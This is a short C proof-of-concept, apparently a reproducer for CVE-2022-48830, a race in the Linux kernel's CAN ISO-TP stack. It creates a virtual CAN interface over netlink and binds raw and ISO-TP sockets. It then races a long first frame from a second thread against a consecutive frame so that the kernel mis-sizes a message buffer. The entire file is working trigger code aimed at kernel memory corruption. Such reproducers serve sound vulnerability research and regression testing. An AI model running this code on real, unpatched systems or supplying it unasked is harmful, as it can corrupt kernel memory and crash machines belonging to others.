// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2022-48830. One softirq completes a message, and sizes a buffer for it. On the other CPU, a
// second softirq begins a longer one.
#include <err.h>
#include <linux/can.h>
#include <linux/rtnetlink.h>
#include <net/if.h>
#include <pthread.h>
#include <sys/socket.h>
#include <unistd.h>

#define ID 0x123
#define FIRST_FRAME 0x10
#define NEXT_FRAME 0x21

static int raw;

static void add_vcan(void)
{
	struct {
		struct nlmsghdr header;
		struct ifinfomsg link;
		struct rtattr info, kind;
		char name[8];
	} request = { { sizeof(request), RTM_NEWLINK, NLM_F_REQUEST | NLM_F_CREATE },
		      { .ifi_flags = IFF_UP, .ifi_change = IFF_UP },
		      { 16, IFLA_LINKINFO },
		      { 12, IFLA_INFO_KIND },
		      "vcan" };

	if (write(socket(AF_NETLINK, SOCK_RAW, NETLINK_ROUTE), &request, sizeof(request)) < 0)
		err(2, "netlink");
}

static void send_frame(int first_byte, int second_byte)
{
	struct can_frame frame = { .can_id = ID, .len = 8, .data = { first_byte, second_byte } };

	if (write(raw, &frame, sizeof(frame)) < 0)
		err(2, "write");
}

static void *begin_long_message(void *unused)
{
	send_frame(FIRST_FRAME | 0xf, 0xff);
	return NULL;
}

int main(void)
{
	struct sockaddr_can address = { .can_family = AF_CAN, .can_addr.tp = { ID, ID + 1 } };
	pthread_t thread;

	add_vcan();
	address.can_ifindex = (int)if_nametoindex("vcan0");
	raw = socket(AF_CAN, SOCK_RAW, CAN_RAW);
	if (bind(raw, (struct sockaddr *)&address, sizeof(address)) ||
	    bind(socket(AF_CAN, SOCK_DGRAM, CAN_ISOTP), (struct sockaddr *)&address,
		 sizeof(address)))
		err(2, "bind");
	send_frame(FIRST_FRAME, 10);
	if (pthread_create(&thread, NULL, begin_long_message, NULL))
		errx(2, "pthread_create");
	send_frame(NEXT_FRAME, 0);
	pthread_join(thread, NULL);
	return 0;
}
